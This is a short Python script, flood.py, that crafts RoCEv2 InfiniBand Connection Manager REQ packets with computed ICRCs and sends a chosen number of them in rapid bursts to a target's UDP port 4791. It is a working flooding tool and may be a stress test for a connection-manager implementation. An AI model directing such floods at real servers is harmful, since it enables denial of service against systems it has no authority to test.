"""flood.py ADDRESS PORT FIRST COUNT BURST: sends COUNT requests, with ids from FIRST, BURST a millisecond."""

import socket
import struct
import sys
import time
import zlib

ROCEV2_PORT = 4791
IP_MTU_DISCOVER, IP_PMTUDISC_DO = 10, 2


def request(number: int, port: int, addresses: bytes) -> bytes:
    """A REQ from the BTH on, without its ICRC."""
    headers = struct.pack(">BxHIIII", 0x64, 0xFFFF, 1, 0, 0x80010000, 1)
    mad = struct.pack(">4B4xQH6x", 1, 7, 2, 3, number, 0x10)
    req = struct.pack(">I4xQ16xI12xHB89x", number, 0x1060000 + port, 0x1100, 0xFFFF, 0x30)
    return headers + mad + req + struct.pack(">xBH12x4s12x4s56x", 0x40, 1, addresses[:4], addresses[4:])


def main() -> None:
    server, (port, first, count, burst) = (sys.argv[1], ROCEV2_PORT), map(int, sys.argv[2:])
    with socket.socket(type=socket.SOCK_DGRAM) as probe:
        probe.connect(server)
        source = probe.getsockname()[0]
    # Unconnected, and with DF, its packets have the IPv4 ID 0.
    sender = socket.socket(type=socket.SOCK_DGRAM)
    sender.setsockopt(socket.IPPROTO_IP, IP_MTU_DISCOVER, IP_PMTUDISC_DO)
    sender.bind((source, 0))
    addresses = socket.inet_aton(source) + socket.inet_aton(server[0])
    masked = struct.pack(">BBHHHBBH8s", 0x45, 0xFF, 308, 0, 0x4000, 0xFF, 17, 0xFFFF, addresses)
    masked += struct.pack(">4H", sender.getsockname()[1], ROCEV2_PORT, 288, 0xFFFF)
    print("flooding", flush=True)
    for number in range(first, first + count):
        packet = request(number, port, addresses)
        icrc = zlib.crc32(b"\xff" * 8 + masked + packet[:4] + b"\xff" + packet[5:])
        sender.sendto(packet + struct.pack("<I", icrc), server)
        if number % burst == 0:
            # Leave the server time to read, or its socket would drop most of them unseen.
            time.sleep(0.001)


main()
